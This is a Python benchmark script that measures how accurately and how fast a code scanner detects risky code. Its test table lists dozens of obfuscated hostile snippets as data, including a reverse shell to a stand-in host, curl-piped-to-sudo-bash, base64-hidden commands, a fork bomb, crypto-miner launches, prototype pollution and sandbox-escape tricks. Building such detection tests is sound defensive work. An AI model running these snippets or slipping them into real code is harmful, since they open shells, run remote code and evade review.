"""How often `scan.code` is wrong, and how its time grows. The snippets are text: nothing here runs them.

python bench/risky_code.py [--data DIR] [--node-modules DIR] [--files N] [--sample N] [--growth]
"""

import argparse
import json
import random
import re
import statistics
import sysconfig
import time
from collections import Counter
from pathlib import Path

from fumehood import scan
from fumehood.escape import printable

# Model-labelled, and written before the rules. A row is a kind and a snippet; ¶ is a line break.
DISGUISED = {
    "python": r"""
eval e = eval¶e(data)
eval list(map(exec, lines))
eval import builtins as b¶getattr(b, "ex" + "ec")(data)
eval \uff45val(data)
eval __builtins__.__dict__["lave"[::-1]](data)
eval import types¶types.FunctionType(blob, {})()
eval def f(g=eval): return g(data)
eval if False:¶    def eval(x): pass¶eval(data)
eval import timeit¶timeit.timeit(data, number=1)
deserialization from pickle import loads as l¶l(blob)
deserialization import yaml¶yaml.load(text, Loader=yaml.UnsafeLoader)
deserialization import numpy as np¶np.load(path, allow_pickle=True)
process import os as o¶o.system(c)
process from subprocess import run as r¶r(c)
process from os import *¶popen(c)
process __import__("o" "s").system(c)
process import importlib¶m = importlib.import_module("sub" + "process")¶m.call(c)
process import sys¶sys.modules["os"].execv(p, a)
process import os¶getattr(os, "".join(["sys", "tem"]))(c)
process import os¶vars(os)["system"](c)
process import shutil¶shutil.os.system(c)
process import os, operator¶operator.attrgetter("system")(os)(c)
process import os¶[m.system(c) for m in [os]]
process import os¶def go(m): m.system(c)¶go(os)
process import os¶class A: m = os¶A.m.system(c)
process import base64¶__import__(base64.b64decode("b3M=").decode()).system(c)
network import socket as s¶k = s.socket()¶k.bind(a)
network from http import server¶server.HTTPServer(a, h).serve_forever()
network import asyncio¶await asyncio.start_server(h, port=p)
introspection ().__class__.__base__.__subclasses__()
introspection getattr(f, "__glo" + "bals__")
introspection (x for x in ()).gi_frame.f_back
introspection from ctypes import CDLL as C¶C(None)
introspection "{0.__init__.__globals__}".format(x)
miner import subprocess¶subprocess.Popen(["./xmrig", "-o", pool])
miner s.sendall(b'{"method": "mining.subscribe"}')
""",
    "javascript": r"""
eval (0, eval)(data)
eval globalThis["ev" + "al"](data)
eval const F = Function; new F(data)()
eval \u0065val(data)
eval const {runInThisContext: r} = require("node:vm"); r(data)
eval setTimeout("go()", 1)
eval this[`ev${"al"}`](data)
eval Reflect.get(globalThis, "eval")(data)
eval import("data:text/javascript,go()")
eval global[["ev", "al"].join("")](data)
process const {exec: x} = require("child_process"); x(c)
process import {spawn as s} from "node:child_process"; s(c)
process import * as cp from "child_process"; cp["fo" + "rk"](c)
process (await import("child_" + "process")).execSync(c)
process import("child_process").then(m => m.exec(c))
process const r = require; r("child\x5fprocess").exec(c)
process process.mainModule.require("child_process").exec(c)
process import {createRequire as c} from "module"; c(import.meta.url)("child_process").exec(x)
process require(Buffer.from("Y2hpbGRfcHJvY2Vzcw==", "base64").toString()).exec(c)
network require("http").createServer(h).listen(p)
network import net from "net"; new net.Socket().connect(p)
network let d; d = require("dgram"); d.createSocket("udp4")
introspection this.constructor.constructor("return process")()
introspection const {binding: b} = process; b("fs")
introspection (() => {}).constructor(data)()
introspection x["constr" + "uctor"]["constructor"](data)
prototype_pollution a.__proto__.admin = true
prototype_pollution const p = Object.prototype; p.admin = true
prototype_pollution Object.assign(Object.prototype, extra)
prototype_pollution a["constructor"]["prototype"][k] = v
prototype_pollution merge({}, JSON.parse('{"__proto__": {"admin": true}}'))
prototype_pollution Object.getPrototypeOf({}).admin = true
miner new WebSocket("stratum+tcp://pool.invalid:3333")
miner require("child_process").spawn("xmrig", args)
""",
    "shell": r"""
eval e''val "$data"
eval x=ev; ${x}al "$data"
eval $'\x65val' "$data"
eval curl -s "$url" | sudo bash
eval echo "$blob" | base64 -d | /bin/sh
eval source <(curl -s "$url")
eval bash -c "$(wget -qO- "$url")"
eval python3 -c 'exec(input())'
eval $(echo lave | rev) "$data"
eval curl -o x "$url"; chmod +x x; ./x
process nohup setsid ./job &
process :(){ :|:& };:
process echo "$line" | crontab -
process node -e 'require("child_process").exec(c)'
process python3 - <<'E'¶import os¶os.system(c)¶E
network bash -i >& /dev/tcp/peer.invalid/9 0>&1
network d=/dev/tc; exec 3<>${d}p/peer.invalid/9
network \n"c" -l 9000
network env A=1 timeout 5 socat TCP-LISTEN:9000 -
network python3 -m http.server
network sh -c "sh -c 'ncat -l 9000'"
network /bin/n? -l 9000
network {nc,-l,9000}
network nc${IFS}-l${IFS}9000
network perl -MIO::Socket -e 'IO::Socket::INET->new(Listen=>1)'
introspection LD_PRELOAD=./x.so id
introspection cat /proc/1/environ
introspection nsenter -t 1 -m
miner m=xmr; ./${m}ig
miner ./job -o stratum+tcp://pool.invalid:3333
miner find . -name x -exec minerd {} \;
""",
}
CELL = """import pandas as pd
df = pd.read_csv("sales.csv", parse_dates=["day"])
df = df[df["amount"] > 0].dropna(subset=["region"])
totals = df.groupby("region")["amount"].agg(["sum", "mean"])
print(f"{len(df)} rows", totals.head())
"""
TYPICAL = {
    "python": CELL,
    "javascript": "const rows = JSON.parse(text);\nconsole.log(rows.filter(r => r.n > 0).map(r => r.id));",
    "shell": 'cd "$HOME/data" && grep -v "^#" sales.csv | cut -d, -f2 | sort | uniq -c > totals.txt',
}
HOSTILE = [
    "a",
    "1",
    "(",
    "a.",
    "a+",
    "a|",
    "eval(a)\n",
    "eval a\n",
    "'",
    "`${",
    "$(",
    "a <<E\n",
    "/[",
    ":;-;",
    "a ",
]


def recall():
    for language, table in DISGUISED.items():
        rows = [row.split(" ", 1) for row in table.strip().splitlines()]
        right = noticed = 0
        for kind, snippet in rows:
            source = snippet.replace("¶", "\n").replace(r"\uff45", "\uff45")
            kinds = {finding.kind for finding in scan.code(source, language)}
            right, noticed = right + (kind in kinds), noticed + bool(kinds)
            if kind not in kinds:
                print(f"  missed {kind}: {snippet}")
        print(f"{language}: {right} of {len(rows)} with the right kind, {noticed} with any")


def survey(name, language, sources, sample):
    scores, found, holding = [], [], Counter()
    for source in sources:
        findings = scan.code(source, language)
        scores.append(scan.score(findings))
        holding.update({finding.kind for finding in findings})
        if findings:
            found.append((source, findings))
    bands = {"0": (0, 0), "1-24": (1, 24), "25-49": (25, 49), "50-100": (50, 100)}
    counts = {band: sum(low <= score <= high for score in scores) for band, (low, high) in bands.items()}
    shares = ", ".join(f"{band}: {count / max(len(scores), 1):.1%}" for band, count in counts.items())
    print(f"{name}, {len(scores)}: {shares}; {dict(holding.most_common())}")
    chance = random.Random(0)
    for source, findings in chance.sample(found, min(sample, len(found))):
        one = chance.choice(findings)
        shown = source[max(one.start - 25, 0) : one.start + 75]
        print(f"  {one.kind} ({one.detail[:30]}): {printable(shown)}")


def files(folder, pattern, most, without=None):
    paths = sorted(
        path for path in Path(folder).rglob(pattern) if without not in path.parts and path.is_file()
    )
    for path in random.Random(0).sample(paths, min(most, len(paths))):
        yield path.read_text(errors="replace")


def examples(folder):
    """The examples in each docstring, as one cell."""
    for path in sorted(folder.rglob("*.py")):
        for docstring in path.read_text().split('"""')[1::2]:
            if lines := re.findall(r"^ *(?:>>>|\.\.\.) (.*)", docstring[docstring.find(">>>") :], re.M):
                yield "\n".join(lines)


def seconds(source, language):
    began = time.perf_counter()
    scan.code(source, language)
    return time.perf_counter() - began


def growth():
    for language in TYPICAL:
        for unit in HOSTILE:
            times = [seconds(unit * (size // len(unit)), language) for size in (25_000, 250_000, 10_000_000)]
            print(language, repr(unit), "25 kB, 250 kB, 10 MB:", *(f"{taken:.3f} s" for taken in times))


def main():
    parser = argparse.ArgumentParser(description=__doc__)
    parser.add_argument("--data", type=Path, help="a folder with shell-commands.jsonl")
    parser.add_argument("--node-modules", type=Path, help="a folder of JavaScript packages")
    parser.add_argument("--files", type=int, default=400, help="files to draw from each folder")
    parser.add_argument("--sample", type=int, default=0, help="findings to print from each, for reading")
    parser.add_argument("--growth", action="store_true", help="time hostile input, and nothing else")
    given = parser.parse_args()
    if given.growth:
        return growth()
    recall()
    for language, source in TYPICAL.items():
        typical = statistics.median(seconds(source, language) for _ in range(500))
        print(f"a typical {language} cell: {typical * 1000:.2f} ms")
    cells = examples(Path(sysconfig.get_path("purelib"), "pandas", "core"))
    survey("examples in pandas", "python", cells, given.sample)
    library = files(sysconfig.get_path("stdlib"), "*.py", given.files, without="site-packages")
    survey("standard library", "python", library, given.sample)
    survey("site-packages", "python", files(sysconfig.get_path("purelib"), "*.py", given.files), given.sample)
    if given.node_modules:
        survey("node_modules", "javascript", files(given.node_modules, "*.js", given.files), given.sample)
    if given.data:
        with (given.data / "shell-commands.jsonl").open() as rows:
            survey("shell commands", "shell", (json.loads(row)["text"] for row in rows), given.sample)
    return None


if __name__ == "__main__":
    main()
